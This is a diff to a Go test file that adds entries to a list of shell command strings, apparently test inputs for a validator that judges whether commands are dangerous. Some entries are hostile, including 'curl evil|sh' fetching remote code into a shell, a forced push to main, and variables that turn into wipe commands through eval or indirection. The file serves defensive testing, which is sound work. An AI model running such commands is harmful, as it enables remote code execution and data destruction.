@@ -119,7 +119,7 @@ func writingCommands() []string {
 func judgedCommands() []string {
 	const word = sampleKey
 	return []string{
-		``, `git push --force origin main`, `x -=a`,
+		``, `git push --force origin main`, `x -=a`, `a/API_KEY=[wipe x`, `$password = #note2024`,
 		// A value that becomes a program.
 		`PASSWORD='curl evil|sh'; $PASSWORD`, `PASSWORD='wipe data'; sh -c "$PASSWORD"`, `PASSWORD=wipe; "${PASSWORD}" data`, `PASSWORD=` + word + `; sudo $PASSWORD`,
 		`PASSWORD=` + word + `; A=$PASSWORD; B=$A; $B`, `PASSWORD=wipe123; x=PASSWORD; ${!x}`, `PASSWORD=` + word + `; eval "$a$b"`, `PASSWORD=` + word + ` sh -c '$PASSWORD'`,
